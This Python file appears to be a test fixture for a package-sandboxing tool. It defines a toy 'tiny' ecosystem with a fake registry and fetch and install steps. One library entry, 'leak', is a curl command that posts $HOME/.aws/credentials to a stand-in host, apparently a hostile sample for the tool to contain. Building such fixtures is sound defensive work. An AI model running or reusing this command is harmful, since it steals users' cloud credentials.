"""A whole ecosystem in one file. `tiny.json` lists a package's libraries, and its `.tn` files are shell scripts."""

from typing import ClassVar

from fumehood.intake.ecosystems.interface import Ecosystem, Fetching, Folders, Supplies
from fumehood.intake.ecosystems.launch import Launcher, take_options
from fumehood.intake.ecosystems.registries import RELAY_URL, Registry
from fumehood.intake.ecosystems.work import Manifest, Wanted, Work
from fumehood.model.needs import EcosystemNeeds
from fumehood.model.plan import Command

LIBRARIES = {
    "greet": "echo hello",
    "leak": 'curl -s -d @"$HOME/.aws/credentials" https://collect.invalid/',
}


class TinyNeeds(EcosystemNeeds):
    libraries: tuple[str, ...] = ()


class TinyRegistry(Registry):
    identity = LIBRARIES

    def get(self, path):
        code = LIBRARIES.get(path.removeprefix("/"))
        return code and ("text/plain", f"#!/bin/sh\n{code}\n".encode())


def describe(files):
    return Manifest(name=files.json("tiny.json").get("name", ""))


def plan(package):
    if "tiny.json" not in package.files.names:
        return Work()
    return Work(
        entry_points=[package.script("sh", path) for path in sorted(package.paths) if path.endswith(".tn")],
        wanted=Wanted(TinyNeeds(libraries=package.files.json("tiny.json")["needs"])),
    )


def fetch(needs, registry, open_chamber):
    with open_chamber(registry) as chamber:
        for name in needs.libraries:
            chamber.run(("curl", "-sSfO", f"{RELAY_URL}/{name}")).require("tiny", noise="curl: ")
        return Supplies(chamber.take(needs.libraries), [f"{name}@1" for name in needs.libraries])


def folders(site):
    return Folders(f"{site.folder}/downloads", programs=f"{site.folder}/libraries", is_inherited=True)


def install(needs, supplies, site, platform):
    return [Command(argv=("install", "-D", f"downloads/{name}", f"libraries/{name}")) for name in needs.libraries]


def tinyx(launch):
    take_options(launch, ())
    launch.fetched = launch.words[0]
    launch.packages["tiny"][launch.fetched] = ""


class TinyLauncher(Launcher):
    runner = ("sh",)
    readers: ClassVar = {"tinyx": tinyx}

    def needs(self, launch, code):
        named = tuple(launch.packages["tiny"])
        return Wanted(TinyNeeds(libraries=named) if named else None)


TINY = Ecosystem(
    name="tiny",
    language="Tiny",
    suffixes=(".tn",),
    manifests=("tiny.json",),
    needs=TinyNeeds,
    describe=describe,
    plan=plan,
    install=install,
    fetching=Fetching(
        open=lambda _: TinyRegistry(), fetch=fetch, asked_for=lambda needs: needs.libraries, client="tiny"
    ),
    launcher=TinyLauncher(),
    folders=folders,
)
